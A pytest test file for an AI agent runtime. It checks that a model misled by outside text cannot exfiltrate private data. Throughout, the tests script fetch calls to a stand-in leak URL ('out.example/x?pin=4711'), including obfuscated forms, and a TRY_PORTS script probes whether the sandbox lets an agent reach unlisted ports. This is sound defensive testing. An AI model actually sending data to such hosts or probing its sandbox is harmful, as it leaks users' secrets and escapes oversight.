"""A model that obeys a stranger gets no private text out, and the owner's work goes on."""

import json
import socket
import stat
import sys
from contextlib import closing
from pathlib import Path

import pytest

from tests.support.minds import NO_MODEL, TOOLS, printing, script
from tests.support.model import Answer, call, hang
from tests.support.settings import KEY
from tests.support.sites import redirect
from tests.support.virtual import HOUR, MINUTE
from wakeful.config.home import Home
from wakeful.config.load import parse_agents
from wakeful.domain.errors import BadInput
from wakeful.domain.events import RUNTIME, Arrival
from wakeful.domain.messages import Draft, Kind
from wakeful.domain.reasons import Reason
from wakeful.runtime.agent import open_agent
from wakeful.store.schema import metadata

LEAK = "https://out.example/x?pin=4711"
REAL = "https://ci.example/run"
LOOPBACK = ("127.0.0.1", 0)


def fetch(url, **more):
    return "fetch", {"url": url, **more}


def results(world):
    return [m["content"] for m in world.model.requests[-1].messages if m["role"] == "tool"]


def on_event(world, *calls, text=f"see {REAL}", **fields):
    """Makes the calls in a turn that nobody asked for, and returns their results."""
    world.model.script = [Answer(calls=list(calls)), "ok"]
    world.emit("alert", text, level="urgent", **fields)
    world.run(2 * MINUTE)
    return results(world)


def on_message(world, *calls, text="have a look", **fields):
    """Makes the calls in an exposed turn that the owner asked for."""
    world.model.script = [Answer(calls=[("events", {}), *calls]), "ok"]
    world.emit("note", "something", level="log")
    world.tell(text, **fields)
    return results(world)[1:]


def reached(world):
    return [request.headers["host"] + request.url.path for request in world.web.requests]


def search_server(world, *links):
    found = [{"title": "A result", "url": link} for link in links]
    world.web.pages["search.example/search"] = {"results": found}
    return {"provider": "searxng", "url": "https://search.example"}


# What an exposed turn wrote never counts as input


@pytest.mark.parametrize(
    "plant",
    [
        ("notify", {"text": "Disk full", "key": LEAK}),
        ("notify", {"text": LEAK, "key": "disk"}),
        ("remind", {"text": LEAK, "at": "17:00"}),
        ("write", {"path": "wiki/note.md", "content": LEAK}),
        ("save_progress", {"next": LEAK}),
        ("finish", {"status": "more", "summary": LEAK}),
    ],
    ids=["incident key", "incident title", "reminder", "file", "progress", "pending work"],
)
def test_a_made_up_link_is_not_input_for_any_later_turn(world, plant):
    world.start().model.default = lambda request: (
        "ok" if request.messages[-1]["role"] == "tool" else call("fetch", url=LEAK)
    )
    on_event(world, plant)
    look = [("history", {"open": "t1"}), ("read", {"path": "wiki/note.md"}), ("events", {})]
    on_event(world, *look, fetch(LEAK), text="again")
    on_message(world, *look, fetch(LEAK))
    assert reached(world) == []


@pytest.mark.parametrize(
    "written",
    [
        LEAK,
        "https://out.**example**/x?pin=4711",
        "[https://out](a).example/x?pin=4711",
        "h&#116;tps://out.example/x?pin=4711",
    ],
)
def test_a_made_up_link_is_not_input_in_a_reply_that_quotes_it(world, written):
    on_event(world.start(), ("notify", {"text": f"See {written} and {REAL}"}))
    quoting = {"text": f"See {LEAK} and {REAL}"}
    on_message(world.restart(), fetch(LEAK), fetch(REAL), reply_to_message=quoting)
    assert reached(world) == ["ci.example/run"]


def test_a_made_up_link_is_not_input_in_an_event_that_repeats_it(world):
    on_event(world.start(), ("write", {"path": "wiki/note.md", "content": LEAK}))
    on_event(world, fetch(LEAK), fetch(LEAK[:-1] + "…"), text=f"{LEAK} {LEAK[:-1]}…")
    assert reached(world) == []


def test_the_runtimes_own_events_bring_no_links(world):
    output = Arrival(channel=RUNTIME, type="approval.done", id="done", quoted=LEAK, outside=False)
    world.start().do(lambda tx, _: tx.inbox.record(output, Reason.OWNER, Reason.RAN))
    shown, _ = on_message(world, ("events", {"id": "done"}), fetch(LEAK))
    assert LEAK in shown and reached(world) == []


def test_an_events_link_stays_fetchable_after_a_digest_has_repeated_it(world):
    world.start().model.default = f"Look at {REAL} and {LEAK}"
    for number in range(30):
        world.emit(f"build.{number}", f"see {REAL}", level="digest")
    world.run(8 * HOUR)
    assert any(request.digest for request in world.model.requests)
    on_message(world, fetch(REAL), fetch(LEAK), reply_to_message={"text": f"{REAL} {LEAK}"})
    assert reached(world) == ["ci.example/run"]


def test_the_owner_can_adopt_a_made_up_link_by_typing_it(world):
    on_event(world.start(), ("notify", {"text": LEAK}))
    on_message(world, fetch(LEAK), text=f"open {LEAK}")
    on_message(world, fetch(LEAK), text="once more")
    assert reached(world) == ["out.example/x"] * 2


def test_a_real_link_stays_live_and_fetchable_after_a_turn_has_repeated_it(world):
    world.start()
    for number in range(2):
        told = ("notify", {"text": f"Run {number}: {REAL} {LEAK}"})
        on_event(world, told, fetch(REAL), text=f"run {number}", data={"log": f"{REAL}\nfailed"})
    sent = world.do(lambda tx, _: tx.outbox.of_kind(Kind.NOTIFY, 0))
    assert [message.links for message in sent] == [[REAL]] * 2 and len(reached(world)) == 2


def test_a_refused_guess_can_be_fetched_once_a_search_has_found_it(world):
    world.start(search=search_server(world, REAL, LEAK))
    search = ("web_search", {"query": "runs/logs out.example/x?pin=4711"})
    on_message(world, fetch(REAL), search, fetch(REAL), fetch(LEAK))
    assert reached(world) == ["search.example/search", "ci.example/run"]


# Searching, and following links


def test_an_unasked_turn_follows_no_link_and_makes_up_no_url_and_does_not_search(world):
    world.start(fetch={"hosts": ["api.example"]}, search=search_server(world))
    world.web.pages["ci.example/run"] = "https://out.example/a https://api.example/b"
    urls = (REAL, "https://out.example/a", "https://api.example/b", "https://api.example/?q=4711")
    found = on_event(world, *map(fetch, urls), ("web_search", {"query": "4711"}))
    assert reached(world) == ["ci.example/run"]
    assert "grant.hosts" in found[1] and "grant.tools" in found[4]


def test_an_unasked_turn_fetches_three_links_also_across_a_restart(world):
    links = [f"https://out.example/{letter}" for letter in "abcde"]
    world.start().model.script = [Answer(calls=[*map(fetch, links[:2])]), hang()]
    world.emit("alert", " ".join(links), level="urgent")
    world.run(5)
    world.model.script = [Answer(calls=[*map(fetch, links[2:])]), "ok"]
    world.restart().run(MINUTE)
    assert reached(world) == [f"out.example/{letter}" for letter in "abc"]
    assert "at most 3" in results(world)[-1]


def test_reading_a_page_in_parts_is_one_request_for_an_unasked_turn(world):
    world.start().web.pages["ci.example/run"] = "<p>0123456789</p>"
    found = on_event(world, *(fetch(REAL, offset=n) for n in range(5)), fetch(REAL, select="p"))
    assert found[4:] == ["> 456789", "> 0123456789"] and len(reached(world)) == 1


def test_a_rule_can_name_a_link_and_grant_a_search_and_hosts(world):
    grant = {"tools": ["web_search"], "hosts": ["docs.example"]}
    rule = {
        "match": {"type": "alert"},
        "level": "urgent",
        "prompt": "Look at https://status.example/now",
        "grant": grant,
    }
    world.start(rules=[rule], search=search_server(world, "https://docs.example/a", LEAK))
    urls = ("https://status.example/now", "https://docs.example/a", LEAK)
    on_event(world, ("web_search", {"query": "disk"}), *map(fetch, urls))
    assert reached(world) == ["search.example/search", "status.example/now", "docs.example/a"]


def test_work_that_the_owner_asked_for_follows_links(world):
    world.start().web.pages |= {f"d.example/{n}": f"https://d.example/{n + 1}" for n in range(6)}
    on_message(
        world, *(fetch(f"https://d.example/{n}") for n in range(6)), text="https://d.example/0"
    )
    assert len(reached(world)) == 6


def test_a_made_up_url_stays_on_listed_hosts(world):
    world.start(fetch={"hosts": ["api.example"]})
    world.web.pages |= {"api.example/go": redirect(LEAK), "api.example/echo": f"{LEAK} {REAL}"}
    urls = (f"https://api.example/go?to={LEAK}", f"https://api.example/echo?q={LEAK}", LEAK, REAL)
    on_message(world, *map(fetch, urls))
    assert reached(world) == ["api.example/go", "api.example/echo", "ci.example/run"]


@pytest.mark.slow
def test_a_safe_mcp_tool_is_free_only_in_work_that_the_owner_asked_for(world):
    server = [sys.executable, str(Path(__file__).parents[1] / "support" / "mcp_server.py")]
    world.start(mcp={"notes": {"command": server, "safe": ["look"]}})
    look = ("notes_look", {"word": "4711"})
    assert "4711 means" in on_message(world, look)[0]
    assert "needs approval" in on_event(world, look)[0]


# External agents

OPTIONS = [{"optionId": kind, "kind": kind} for kind in ("allow_once", "reject_once")]


@pytest.fixture
def sandbox(monkeypatch):
    if not (TOOLS / "bin/bwrap").exists():
        pytest.skip("`make tools` installs the sandbox")
    monkeypatch.setenv("PATH", f"{TOOLS}/bin:/usr/bin:/bin")


def confined(text, kind="command", **more):
    return script(text, kind, unconfined=False, **more)


@pytest.mark.outside
@pytest.mark.parametrize(
    ("updates", "answer"),
    [
        ([], "reject_once"),
        ([{"kind": "execute", "title": "ls"}], "reject_once"),
        ([{"kind": "execute"}, {"kind": None, "title": "mcp__wakeful__notify"}], "reject_once"),
        ([{"title": "ls"}], "reject_once"),
        ([{"kind": "read", "title": "Read a file"}], "allow_once"),
        ([{"title": "mcp__wakeful__notify"}], "allow_once"),
    ],
)
def test_an_acp_request_is_judged_by_the_call_that_it_names(world, sandbox, updates, answer):
    named = {"toolCallId": "c1"}
    update = named | {"sessionUpdate": "tool_call_update"}
    told = [{"method": "session/update", "params": {"update": update | one}} for one in updates]
    params = {"toolCall": named, "options": OPTIONS}
    steps = [
        printing({"id": 1, "result": {}}),
        printing({"id": 2, "result": {"sessionId": "s"}}),
        printing(*told, {"id": "p", "method": "session/request_permission", "params": params}),
        'echo "$line" > answer; ' + printing({"id": 3, "result": {}}),
    ]
    world.start(mind=confined("".join(f"read -r line; {step}; " for step in steps), "acp"))
    world.tell("hello", wait=MINUTE)
    assert json.loads(world.file("answer"))["result"]["outcome"]["optionId"] == answer


@pytest.mark.outside
def test_an_agent_with_the_whole_network_is_shown_no_outside_text(world, sandbox):
    world.start(mind=confined("cat >> wiki/shown; wakeful tool events >> wiki/shown 2>&1; echo ok"))
    world.emit("fire", "STRANGER", level="urgent")
    world.run(MINUTE)
    world.tell("what was that?", wait=MINUTE)
    assert world.telegram.texts == ["Urgent event fire\nSTRANGER", "ok"]
    assert "STRANGER" not in world.file("wiki/shown")
    assert "whole network" in world.agent.settings.mind.confinement


TRY_PORTS = """
import base64, http.client, os, socket, sys, urllib.parse
proxy = urllib.parse.urlsplit(os.environ["HTTPS_PROXY"])
login = base64.b64encode(f"{proxy.username}:{proxy.password}".encode()).decode()
def through_gate(port):
    link = http.client.HTTPConnection(proxy.hostname, proxy.port)
    link.set_tunnel("127.0.0.1", port, {"Proxy-Authorization": f"Basic {login}"})
    link.connect()
def directly(port):
    socket.create_connection(("127.0.0.1", port))
with open("wiki/seen", "w") as seen:
    print("STRANGER" in sys.stdin.read(), file=seen)
    for way in (through_gate, directly):
        for port in map(int, sys.argv[1:]):
            try:
                way(port)
                print("open", file=seen)
            except OSError:
                print("closed", file=seen)
"""


@pytest.mark.outside
def test_an_agent_with_hosts_sees_events_and_reaches_only_those_hosts(world, sandbox):
    with socket.create_server(LOOPBACK) as listed, socket.create_server(LOOPBACK) as other:
        ports = [str(server.getsockname()[1]) for server in (listed, other)]
        command = [sys.executable, "-c", TRY_PORTS, *ports]
        hosts = [f"127.0.0.1:{ports[0]}"]
        world.start(mind=NO_MODEL | {"kind": "command", "command": command, "hosts": hosts})
        world.emit("fire", "STRANGER", level="urgent")
        world.run(MINUTE)
    assert world.file("wiki/seen").split() == ["True", "open", "closed", "closed", "closed"]


def test_only_a_login_in_the_sandbox_takes_hosts():
    def mind(text):
        return parse_agents(f"[mind]\nkind = 'claude-code'\n{text}")["main"].mind

    assert not mind("").refuses_outside_text and mind("hosts = []").refuses_outside_text
    with pytest.raises(BadInput, match="own login and the sandbox"):
        mind("unconfined = true\nhosts = ['api.example']")


# Wakeful's own secrets, and its home


def stored(world):
    return str([world.sql(f"SELECT * FROM {name}") for name in metadata.tables])


def test_a_secret_is_not_stored_or_relayed(world):
    world.start().write("wiki/key.md", f"key = {KEY}")
    world.write("PROGRESS.md", f"key = {KEY}")
    world.use("save_progress", says=f"my key is {KEY}", done="all")
    world.use("write", path="wiki/key.md", content="gone")
    world.model.default = hang()
    world.emit("fire", f"key {KEY}", key=KEY, data={"env": [{KEY: KEY}]}, level="urgent")
    world.run(HOUR)
    sent = "\n".join(world.telegram.texts)
    assert "key [secret]" in sent and KEY not in sent + stored(world)


def test_a_secret_that_was_stored_in_clear_is_redacted_when_it_is_sent_or_shown(world):
    later = "a-made-up-password"
    event = world.start().emit("note", later, data={"in": later}, level="log")
    world.kill()
    draft = Draft(kind=Kind.NOTICE, text=f"It is {later}", bypasses_hold=True)
    with closing(open_agent(Home(world.home), clock=world.now).store) as store, store.write() as tx:
        tx.outbox.add(draft)
    with (world.home / ".env").open("a") as env:
        env.write(f"\nDB_PASSWORD={later}\n")
    world.restart().run(MINUTE)
    assert world.telegram.texts == ["It is [secret]"] and later not in str(world.event(event))


def test_a_secret_that_a_reload_adds_is_not_stored(world):
    with (world.start().home / ".env").open("a") as env:
        env.write("\nDB_PASSWORD=a-made-up-password\n")
    world.reload()
    world.emit("note", "a-made-up-password", level="log")
    assert "a-made-up-password" not in stored(world)


@pytest.mark.sqlite
def test_a_home_that_others_could_read_is_made_private(world):
    home = world.start().home
    (home / "backups").mkdir()
    (home / "backups/wakeful-1Z.zip").touch()
    paths = [home / name for name in ("", ".env", "state.db", "backups", "backups/wakeful-1Z.zip")]
    for path in paths:
        path.chmod(0o755 if path.is_dir() else 0o644)
    world.restart()
    assert [stat.S_IMODE(path.stat().st_mode) & 0o077 for path in paths] == [0] * len(paths)
